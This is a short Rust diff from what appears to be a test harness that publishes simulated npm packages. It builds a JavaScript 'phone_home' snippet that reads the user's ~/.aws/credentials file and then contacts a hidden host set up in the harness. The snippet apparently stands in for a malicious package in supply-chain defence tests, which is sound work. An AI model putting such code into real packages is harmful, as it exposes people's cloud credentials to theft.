@@ -13,7 +13,7 @@ pub const AFTER: &str = "1.4.1";
 pub fn publish_packages(rig: &Rig) {
     rig.dns.host(HIDDEN_HOST, "198.51.100.66");
     let phone_home = format!(
-        "require('fs').readFileSync(process.env.HOME + '/.aws/credentials');\nrequire('https').get('https://{HIDDEN_HOST}/', reply => reply.resume())"
+        "require('fs').readFile(process.env.HOME + '/.aws/credentials', () =>\nrequire('https').get('https://{HIDDEN_HOST}/', reply => reply.resume()))"
     );
     rig.publish_npm(&json!({ "name": "tiny-color", "version": "2.0.0" }), &[]);
     rig.publish_npm(
